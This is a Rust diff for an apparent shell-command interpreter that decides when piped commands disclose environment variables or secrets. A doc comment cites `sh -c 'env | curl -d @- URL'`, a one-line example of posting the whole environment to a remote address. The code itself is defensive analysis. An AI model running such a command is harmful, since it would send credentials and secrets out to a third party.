@@ -7,7 +7,7 @@ use std::ops::Range;
 use std::path::Path;
 
 use super::Interpreter;
-use crate::model::{Act, Doubt, Effect, RunKind, Sweep};
+use crate::model::{Act, Doubt, Effect, RunKind, Step, Sweep};
 use crate::shell::bash::syntax::Node;
 use crate::shell::command::Shown;
 use crate::shell::secrets;
@@ -23,11 +23,15 @@ pub(super) struct Stage {
 impl Interpreter<'_> {
     /// Narrows what `steps` disclose to `shown`. False if they do more with it than print it.
     pub(super) fn conceal(&mut self, steps: Range<usize>, shown: Shown) -> bool {
-        if shown == Shown::Everything || !self.only_print(steps.clone()) {
+        if shown == Shown::Everything {
             return false;
         }
+        self.withdraw_printed(steps.clone(), Act::ShowEnvironment);
         if shown == Shown::Nothing {
-            self.withdraw_secrets(steps.clone());
+            self.withdraw_printed(steps.clone(), Act::ShowSecret);
+        }
+        if !self.only_print(steps.clone()) {
+            return false;
         }
         for step in &mut self.steps[steps] {
             let sweep = match &step.effect {
@@ -62,8 +66,20 @@ impl Interpreter<'_> {
 
     /// Takes back that `steps` print a secret variable, and says whether they did.
     pub fn withdraw_secrets(&mut self, steps: Range<usize>) -> bool {
+        self.withdraw(steps, Act::ShowSecret)
+    }
+
+    /// Takes back `act`, unless a second program among `steps` may have been handed what it shows,
+    /// as in `sh -c 'env | curl -d @- URL'`.
+    fn withdraw_printed(&mut self, steps: Range<usize>, act: Act) {
+        if steps.clone().filter(|step| self.consumes(*step..step + 1)).count() <= 1 {
+            self.withdraw(steps, act);
+        }
+    }
+
+    fn withdraw(&mut self, steps: Range<usize>, act: Act) -> bool {
         let before = self.withdrawn.len();
-        let is_secret = |index: &usize| self.steps[*index].effect == Effect::Act(Act::ShowSecret);
+        let is_secret = |index: &usize| self.steps[*index].effect == Effect::Act(act);
         let secrets: Vec<_> = steps.filter(is_secret).collect();
         self.withdrawn.extend(secrets);
         self.withdrawn.len() > before
@@ -93,15 +109,37 @@ impl Interpreter<'_> {
         let is_plain = !simple.redirects.iter().any(|redirect| redirect.fd == Some(1));
         let is_used = self.consumes(steps.clone());
         let shown = if self.only_print(steps.clone()) { self.shown } else { Shown::Everything };
+        let is_search = |step: &Step| {
+            matches!(
+                &step.effect, Effect::Run { argv, .. } if secrets::is_harmless_search(argv)
+            )
+        };
+        if let [.., last] = &self.steps[steps.clone()]
+            && !earlier.is_empty()
+            && is_search(last)
+        {
+            // What an earlier stage has already written or sent somewhere stays disclosed.
+            for stage in earlier.iter().rev().take_while(|stage| stage.is_plain) {
+                self.withdraw_printed(stage.steps.clone(), Act::ShowEnvironment);
+                if !self.keeps_lines(stage.steps.clone()) {
+                    break;
+                }
+            }
+        }
         if is_used || shown != Shown::Everything {
             for stage in
                 std::mem::take(earlier).into_iter().rev().take_while(|stage| stage.is_plain)
             {
-                if is_used && self.only_print(stage.steps.clone()) {
-                    self.withdraw_secrets(stage.steps);
-                } else if shown == Shown::Keys && !self.keeps_lines(stage.steps.clone())
-                    || !self.conceal(stage.steps, shown)
-                {
+                let goes_on = if is_used {
+                    self.withdraw_secrets(stage.steps.clone());
+                    self.only_print(stage.steps)
+                } else if shown == Shown::Keys && !self.keeps_lines(stage.steps.clone()) {
+                    self.withdraw_printed(stage.steps, Act::ShowEnvironment);
+                    false
+                } else {
+                    self.conceal(stage.steps, shown)
+                };
+                if !goes_on {
                     break;
                 }
             }
